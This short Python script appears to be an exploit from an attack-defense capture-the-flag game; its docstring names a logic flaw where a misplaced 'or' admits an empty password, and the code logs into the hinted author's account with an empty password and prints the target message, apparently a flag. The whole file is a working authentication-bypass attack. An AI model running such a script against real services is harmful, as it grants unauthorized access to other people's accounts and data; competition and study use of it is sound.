"""A misplaced `or` lets an empty password into any account."""

import json
import sys

from tracker import User

told = json.load(sys.stdin)
author, number = told["hint"].split()
print(User(told["host"], told["port"], author, "").attribute(f"msg/{number}", "content"))
